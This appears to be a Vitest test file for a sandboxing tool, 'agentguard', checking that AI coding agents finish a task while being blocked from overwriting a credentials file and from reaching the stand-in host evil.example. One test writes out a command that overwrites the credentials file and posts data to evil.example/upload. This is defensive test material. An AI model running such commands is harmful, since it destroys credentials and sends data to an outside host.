import { beforeAll, describe, expect, test } from 'vitest';
import { hosts } from '../harness/index.js';
import { CREDENTIALS, DUMMY_KEY } from './first-policy.js';
import { useFirstPolicy } from './first-policy-checks.js';

const { guest, type, finishTask, expectBothRulesLogged } = await useFirstPolicy();

describe('enforced', () => {
  beforeAll(() => type('sudo agentguard apply --yes'));

  test.each([
    ['claude', 'plainly'],
    ['codex', 'by run'],
  ] as const)('%s, started %s, finishes its task, and both forbidden acts fail', async (agent, how) => {
    const outcome = await finishTask(agent, how);
    expect(outcome.credentials).toBe(DUMMY_KEY);
    expect(outcome.reports.overwrite).toContain('Operation not permitted');
    for (const address of Object.values(hosts['evil.example']))
      expect(outcome.addressesReached).not.toContain(address);
    expect(outcome.namesLookedUp).not.toContain('evil.example');
    await expectBothRulesLogged(outcome, 'denied');
  });

  test('the user, who has no tag, can still do both', async () => {
    expect(await type(`echo mine > ${CREDENTIALS}; curl -sS -d hello evil.example/upload`)).toBe('ok\n');
    expect(await guest.readFile(CREDENTIALS)).toBe('mine\n');
  });
});
